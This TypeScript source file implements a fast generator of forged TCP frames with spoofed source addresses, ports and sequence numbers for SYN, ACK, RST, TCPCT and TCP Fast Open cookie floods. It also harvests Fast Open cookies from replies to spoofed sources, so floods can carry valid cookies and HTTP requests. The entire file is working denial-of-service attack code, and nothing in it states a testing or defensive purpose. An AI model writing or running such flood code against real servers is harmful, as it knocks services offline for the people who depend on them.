import { addressBytes } from "./addresses.js";

export type FloodKind = "syn" | "cookie-request" | "wrong-cookie" | "valid-cookie" | "tcpct" | "ack" | "rst";

export interface ForgedFlow {
  readonly sourceMac: string;
  readonly destinationMac: string;
  readonly source: string;
  readonly destination: string;
  readonly port: number;
}

const ETHERNET_BYTES = 14;
const TCP_BYTES = 20;
const TCP = 6;
const [SYN, RST, ACK] = [0x02, 0x04, 0x10];
const NOP = 1;
const FAST_OPEN = 34;
const TCPCT_COOKIE = 253;
/** MSS 1460, SACK, timestamps and window scale 7, as Linux sends them. */
const SYN_OPTIONS = [2, 4, 0x05, 0xb4, 4, 2, 8, 10, 0, 0, 0, 1, 0, 0, 0, 0, NOP, 3, 3, 7];
const ARBITRARY_COOKIE = [0x9d, 0x21, 0x6e, 0xc4, 0x5b, 0x07, 0xf3, 0x88];
const REQUEST = Buffer.from("GET / HTTP/1.0\r\n\r\n");

function segmentOf(kind: FloodKind, cookie: readonly number[]): { flags: number; options: number[]; data?: Buffer } {
  const synWith = (option: number, value: readonly number[]) => ({
    flags: SYN,
    options: [...SYN_OPTIONS, option, 2 + value.length, ...value],
  });
  switch (kind) {
    case "syn":
      return { flags: SYN, options: SYN_OPTIONS };
    case "cookie-request":
      return synWith(FAST_OPEN, []);
    case "wrong-cookie":
      return { ...synWith(FAST_OPEN, ARBITRARY_COOKIE), data: REQUEST };
    case "valid-cookie":
      return { ...synWith(FAST_OPEN, cookie), data: REQUEST };
    case "tcpct":
      return synWith(TCPCT_COOKIE, ARBITRARY_COOKIE);
    case "ack":
      return { flags: ACK, options: [] };
    case "rst":
      return { flags: RST, options: [] };
  }
}

function sumOf(bytes: Uint8Array): number {
  return bytes.reduce((sum, byte, index) => sum + (index % 2 === 0 ? byte << 8 : byte), 0);
}

function checksumOf(sum: number): number {
  const folded = (sum & 0xffff) + (sum >>> 16);
  return ~(folded + (folded >>> 16)) & 0xffff;
}

/** Makes frames that differ in source address, source port and sequence numbers, at a few nanoseconds each. */
export class Forge {
  /** Has zero in every field that `stamp` fills. */
  readonly template: Buffer;
  readonly #isIpv4: boolean;
  readonly #tcp: number;
  readonly #sourceEnd: number;
  readonly #ipSum: number;
  readonly #tcpSum: number;
  readonly #acknowledges: boolean;

  constructor(flow: ForgedFlow, kind: FloodKind, cookie: readonly number[] = []) {
    const { flags, options, data = Buffer.alloc(0) } = segmentOf(kind, cookie);
    const source = addressBytes(flow.source).fill(0, -2);
    const addresses = Buffer.concat([source, addressBytes(flow.destination)]);
    const headerBytes = TCP_BYTES + Math.ceil(options.length / 4) * 4;
    const segment = Buffer.concat([Buffer.alloc(headerBytes), data]);
    segment.writeUInt16BE(flow.port, 2);
    segment.set([headerBytes << 2, flags, 0xfa, 0xf0], 12);
    segment.set(options, TCP_BYTES);

    this.#isIpv4 = source.length === 4;
    const ip = this.#isIpv4
      ? Buffer.of(0x45, 0, 0, 20 + segment.length, 0, 0, 0x40, 0, 64, TCP, 0, 0, ...addresses)
      : Buffer.of(0x60, 0, 0, 0, 0, segment.length, TCP, 64, ...addresses);
    const ethernet = `${flow.destinationMac}${flow.sourceMac}${this.#isIpv4 ? "0800" : "86dd"}`.replaceAll(":", "");
    this.template = Buffer.concat([Buffer.from(ethernet, "hex"), ip, segment]);
    this.#tcp = ETHERNET_BYTES + ip.length;
    this.#sourceEnd = this.#tcp - source.length;
    this.#ipSum = sumOf(ip);
    this.#tcpSum = sumOf(addresses) + TCP + segment.length + sumOf(segment);
    this.#acknowledges = flags === ACK;
  }

  /** Completes a copy of the template. `source` is the last 16 bits of the address. */
  stamp(frame: DataView, source: number, sourcePort: number, sequence: number): void {
    const acknowledgment = this.#acknowledges ? Math.imul(sequence, 0x9e3779b1) : 0;
    const numbers = (sequence >>> 16) + (sequence & 0xffff) + (acknowledgment >>> 16) + (acknowledgment & 0xffff);
    frame.setUint16(this.#sourceEnd - 2, source);
    if (this.#isIpv4) frame.setUint16(ETHERNET_BYTES + 10, checksumOf(this.#ipSum + source));
    frame.setUint16(this.#tcp, sourcePort);
    frame.setInt32(this.#tcp + 4, sequence);
    frame.setInt32(this.#tcp + 8, acknowledgment);
    frame.setUint16(this.#tcp + 16, checksumOf(this.#tcpSum + source + sourcePort + numbers));
  }

  /** The Fast Open cookie in `reply`, if that is a SYN-ACK to the forged `source`. */
  cookieIn(reply: Buffer, source: string): number[] | undefined {
    const address = addressBytes(source);
    if (!reply.subarray(this.#sourceEnd, this.#tcp).equals(address)) return undefined;
    if (reply[this.#tcp + 13] !== (SYN | ACK)) return undefined;
    const end = this.#tcp + (reply[this.#tcp + 12] >> 4) * 4;
    for (let at = this.#tcp + TCP_BYTES; at < end; at += reply[at] <= NOP ? 1 : Math.max(2, reply[at + 1])) {
      if (reply[at] === FAST_OPEN) return [...reply.subarray(at + 2, at + reply[at + 1])];
    }
    return undefined;
  }
}
